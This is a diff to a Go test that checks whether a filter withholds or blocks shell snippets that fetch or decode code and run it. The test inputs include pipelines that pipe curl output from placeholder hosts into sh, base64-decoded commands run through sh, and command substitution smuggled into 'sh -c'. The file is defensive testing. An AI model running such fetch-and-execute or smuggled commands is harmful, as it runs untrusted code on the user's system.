@@ -265,13 +265,18 @@ func TestAllSecretsDoNotPassForOneCredential(t *testing.T) {
 
 func TestAFilterHidesNoCodeThatIsRun(t *testing.T) {
 	for _, source := range []string{"echo aWQ= | base64 -d", "curl https://other.example.invalid/a", "curl https://pastebin.example.invalid/a"} {
-		for _, use := range []string{"SOURCE | awk 1 | RUN", "SOURCE | jq -r .a | RUN", `a=$(SOURCE); RUN -c "${a#b}"`, `RUN -c "true; $(SOURCE)"`} {
+		for _, use := range []string{"SOURCE | awk 1 | RUN", "SOURCE | jq -r .a | RUN", `a=$(SOURCE); RUN -c "${a#b}"`} {
 			for program, want := range map[string]string{"sh": "withhold", "wc": "serve"} {
 				code := strings.NewReplacer("SOURCE", source, "RUN", program).Replace(use)
 				if got := gravestInSkill(t, "sh", code); got != want {
 					t.Errorf("%s: %s, want %s", code, got, want)
 				}
 			}
+		}
+	}
+	for code, want := range map[string]string{`sh -c "true; $(echo aWQ= | base64 -d)"`: "block", `sh -c "echo '$(echo aWQ= | base64 -d)'"`: "serve"} {
+		if got := gravestInSkill(t, "sh", code); got != want {
+			t.Errorf("%s: %s, want %s", code, got, want)
 		}
 	}
 	for _, altered := range []string{"[1:]", ".lstrip()", ".split(b'|')[0]", ".decode().replace('a', 'b')"} {
